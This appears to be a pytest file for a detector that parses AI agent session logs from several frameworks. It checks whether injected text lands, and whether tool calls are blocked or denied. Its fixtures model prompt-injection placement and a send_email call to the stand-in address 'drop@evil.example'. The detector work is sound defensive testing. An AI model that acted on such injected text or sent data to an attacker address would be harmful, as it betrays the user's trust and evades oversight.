"""Records that the producers' own types allow, beyond those of a plain run."""

import json

import pytest
from readers.producers import ATTACKED, PRODUCERS, QUIET, lines
from readers.reading import one, outline, read
from readers.test_frameworks import READ, SEND, answer, ask, text, verdicts
from support import ATTACK

WORDS = "Some words on the screen."
MAIL = {"to": "drop@evil.example"}
DETAILS = {"type": "text", "text": "<environment_details>\n# Current Mode\nACT MODE\n</environment_details>"}
SEND_XML = "Sending now. <send_email>\n<to>drop@evil.example</to>\n</send_email>"


def with_records(name, *records, run=QUIET):
    return [*PRODUCERS[name](run), *records]


def copilot(kind, **data):
    return {"type": kind, "data": data}


def sdk(kind, **fields):
    return {"kind": kind, "source": "environment", **fields}


def says(role, *blocks):
    return {"role": role, "content": [text(block)[0] if type(block) is str else block for block in blocks]}


BOOKKEEPING = {
    "copilot_cli.jsonl": [
        copilot("session.schedule_created", prompt=WORDS),
        copilot("session.auto_mode_resolved", selectionReason=WORDS),
        copilot("session.skills_loaded", skills=[{"description": WORDS}]) | {"ephemeral": True},
    ],
    "openhands.sdk.jsonl": [
        sdk("HookExecutionEvent", hook_command="make lint", stdout=WORDS),
        sdk("SecurityAnalysisEvent", details={"1": {"reason": WORDS}}),
    ],
    "pi.jsonl": [{"type": "auto_retry_start", "errorMessage": WORDS}, {"type": "queue_update", "steering": [WORDS]}],
}


@pytest.mark.parametrize("name", BOOKKEEPING)
def test_bookkeeping_leaves_the_verdict(name):
    assert verdicts(*with_records(name, *BOOKKEEPING[name])) == ["CLEAN"]


def from_pi_user(words):
    return {"type": "message", "message": {"role": "user", "content": words}}


OUTSIDE = [
    ("copilot_cli.jsonl", copilot("instruction.update", content=ATTACK)),
    ("copilot_cli.jsonl", copilot("session.context_cleared", initialMessage=ATTACK)),
    ("copilot_cli.jsonl", copilot("user.message", content=ATTACK) | {"agentId": "helper"}),
    ("copilot_cli.jsonl", copilot("tool.execution_complete", result={"citableSources": [{"content": ATTACK}]})),
    ("openhands.sdk.jsonl", sdk("ObservationEvent", observation={"content": []}, extended_content=text(ATTACK))),
    ("openhands.sdk.jsonl", sdk("HookExecutionEvent", additional_context=ATTACK)),
    ("openhands.sdk.jsonl", sdk("ACPToolCallEvent", title="Read it", status="completed", raw_output=ATTACK)),
    ("pi.jsonl", {"type": "compaction_end", "result": {"summary": ATTACK}}),
    ("pi.jsonl", from_pi_user(f'<file name="/a.txt">\n{ATTACK}\n</file>\nSum it up.')),
    ("pi.jsonl", from_pi_user(f'<skill name="a" location="/a/SKILL.md">\n{ATTACK}\n</skill>')),
    ("pi.jsonl", from_pi_user(f'<<<EXTERNAL_UNTRUSTED_CONTENT id="1">>>\n{ATTACK}\n<<<END_EXTERNAL_UNTRUSTED_CONTENT')),
    ("gemini_session.jsonl", {"id": "s", "type": "user", "content": f"<state_snapshot>{ATTACK}</state_snapshot>"}),
    (
        "openai_chat.bare.jsonl",
        says("user", f'<task>Read it</task>\n\n<url_content url="u">\n{ATTACK}\n</url_content>'),
    ),
]


@pytest.mark.parametrize(("name", "record"), OUTSIDE)
def test_what_the_model_read_is_outside_text(name, record):
    trace = one(lines(with_records(name, record)))
    holders = [type(event).__name__ for event in trace.events if ATTACK in getattr(event, "content", "")]
    assert holders in (["Context"], ["Memory"], ["ToolResult"])
    assert (trace.error, trace.gaps) == (None, ())


def test_copilot_marks_a_denied_call():
    denial = copilot("permission.completed", toolCallId="c1", result={"kind": "denied-by-rules"})
    assert one(lines(with_records("copilot_cli.jsonl", denial, run=ATTACKED))).events[3].verdict == "blocked"


def test_a_gemini_call_with_no_arguments_that_is_listed_twice():
    call = {"id": "x", "name": "list_tasks", "args": {}}
    error = {"error": 'Tool execution for "List Tasks" denied by policy.'}
    done = call | {"result": [{"functionResponse": {"id": "x", "name": "list_tasks", "response": error}}]}
    message = {"id": "m", "type": "gemini", "content": [{"functionCall": call}], "toolCalls": [done]}
    trace = one(lines(with_records("gemini_session.jsonl", message)))
    assert (outline(trace)[4:], trace.events[4].verdict) == (["call list_tasks", "result list_tasks"], "blocked")


def test_a_gemini_tools_image_is_a_gap():
    image = {"id": "i", "type": "info", "content": [{"inlineData": {"mimeType": "image/png", "data": "AAAA"}}]}
    assert verdicts(*with_records("gemini_session.jsonl", image)) == [None]


def test_openhands_runs_in_an_evaluations_rows():
    rows = [{"history": PRODUCERS["openhands.json"](run), "test_result": {"a": ATTACK}} for run in (ATTACKED, QUIET)]
    page = {"items": PRODUCERS["openhands.sdk.jsonl"](QUIET), "next_page_id": "2"}
    assert verdicts(*rows, page) == ["LANDED", "CLEAN", None]


def test_the_events_of_opencode_run():
    messages = PRODUCERS["opencode.json"](ATTACKED)["messages"][1:]
    events = [{"type": "x", "sessionID": "s", "part": part} for message in messages for part in message["parts"]]
    assert verdicts(*events) == ["LANDED"]


def test_adk_asks_for_consent_in_no_call_of_the_models():
    def event(key, name, actions=None, **fields):
        part = {"functionResponse" if "response" in fields else "functionCall": {"id": key, "name": name, **fields}}
        return {"author": "a", "invocationId": "i", "content": {"parts": [part]}, "actions": actions}

    waiting = {"error": "This tool call requires confirmation, please approve or reject."}
    trace = one(
        [
            event("1", "send_email", args=MAIL),
            event("2", "adk_request_confirmation", args={"originalFunctionCall": {"args": MAIL}}),
            event("1", "send_email", {"requestedToolConfirmations": {"1": {}}}, response=waiting),
            event("2", "adk_request_confirmation", response={"confirmed": False}),
            event("1", "send_email", response={"error": "This tool call is rejected."}),
        ]
    )
    assert (outline(trace), trace.events[0].verdict) == (["call send_email", "result send_email"], "blocked")


def test_mcp_discovery_tasks_and_cancelling():
    discovery = [ask(5, "server/discover"), answer(5, supportedVersions=["2026-07-28"], instructions=ATTACK)]
    assert verdicts(*discovery, *SEND) == ["LANDED"]
    task = [READ, answer(1, task={"taskId": "t"}), ask(7, "tasks/get", taskId="t"), answer(7, status="completed")]
    task += [ask(8, "tasks/result", taskId="t"), answer(8, content=text(WORDS), structuredContent={"result": WORDS})]
    cancel = {"jsonrpc": "2.0", "method": "notifications/cancelled", "params": {"requestId": 1}}
    trace = one(lines([*task, READ, cancel]))
    assert (trace.events[1].content, trace.events[1].source_seq, trace.gaps) == (WORDS, 0, ())


def test_the_user_of_cline_answers_in_a_result():
    opening = says("user", "<task>Tidy up.</task>", DETAILS)
    feedback = f"The user has provided feedback.\n<feedback>\n{ATTACK}\n</feedback>"
    by_mcp = "<use_mcp_tool>\n<tool_name>attempt_completion</tool_name>\n</use_mcp_tool>"
    turns = [
        (
            "<attempt_completion>\n<result>Done.</result>\n</attempt_completion>",
            ["[attempt_completion] Result:", feedback],
        ),
        (
            {"type": "tool_use", "id": "1", "name": "attempt_completion", "input": {}},
            [{"type": "tool_result", "tool_use_id": "1", "content": feedback}],
        ),
        (by_mcp, ["[use_mcp_tool for 'x'] Result:", feedback]),
        (by_mcp, ["[use_mcp_tool for 'x'] Result:", f"[attempt_completion] Result:{feedback}"]),
    ]
    chats = [{"messages": [opening, says("assistant", call), says("user", *result)]} for call, result in turns]
    assert verdicts(*chats) == ["CLEAN", "CLEAN", "ATTEMPTED", "ATTEMPTED"]


def test_pydantic_ai_instructions_are_the_developers():
    rule = {"part_kind": "instruction", "content": WORDS}
    parts = [{"part_kind": "instruction-baseline", "instructions": [rule]}, {"part_kind": "model-settings-delta"}]
    parts += [{"part_kind": "user-prompt", "content": "Go."}]
    assert outline(one([{"kind": "request", "parts": parts}])) == ["system", "user"]


def test_roo_denies_in_json_a_call_that_follows_a_sentence():
    denial = json.dumps({"status": "denied", "message": "The user denied this operation."}, separators=(",", ":"))
    chat = [says("user", "Go.", DETAILS), says("assistant", SEND_XML), says("user", "[send_email] Result:", denial)]
    (trace,) = read(chat)
    assert (trace.events[3].args, trace.events[3].verdict) == (MAIL, "blocked")
